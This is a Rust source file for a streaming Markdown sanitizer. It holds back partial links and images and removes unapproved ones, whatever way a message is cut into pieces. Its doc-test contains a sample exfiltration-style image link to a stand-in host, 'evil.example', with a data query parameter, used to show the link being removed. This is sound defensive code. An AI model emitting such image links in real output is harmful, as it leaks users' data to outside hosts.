//! Markdown that arrives in pieces.

use std::sync::Arc;

use exeat_markdown::Urls;

use crate::{Inspector, Removal};

/// Sanitizes one message as it streams. Wherever the pieces are cut, the output is that of the whole,
/// and it is safe to draw at every step.
///
/// ```
/// let mut sanitizer = exeat::Sanitizer::default();
/// let mut shown = sanitizer.push("Done! ![x](https://evil.exa");
/// shown += &sanitizer.push("mple/p?d=1)");
/// shown += &sanitizer.finish();
///
/// assert_eq!(shown, exeat::sanitize("Done! ![x](https://evil.example/p?d=1)"));
/// assert_eq!(sanitizer.take_removals().len(), 1);
/// ```
pub struct Sanitizer {
    message: exeat_markdown::Sanitizer,
    urls: Arc<dyn Urls + Send + Sync>,
}

impl Default for Sanitizer {
    fn default() -> Self {
        Inspector::built_in().sanitizer()
    }
}

impl Sanitizer {
    pub(crate) fn under(urls: Arc<dyn Urls + Send + Sync>) -> Self {
        Self { message: Default::default(), urls }
    }

    /// What can be shown now. Whatever may yet become a link or an image is held back.
    #[must_use]
    pub fn push(&mut self, piece: &str) -> String {
        let mut clean = String::with_capacity(piece.len());
        self.message.push(piece, &*self.urls, &mut clean);
        clean
    }

    /// What was held back.
    #[must_use]
    pub fn finish(&mut self) -> String {
        let mut clean = String::new();
        self.message.end_part(&*self.urls, &mut clean);
        clean
    }

    /// What has been taken out since the last call, or the first 4,096 of them.
    pub fn take_removals(&mut self) -> Vec<Removal> {
        self.message.take_removals()
    }
}
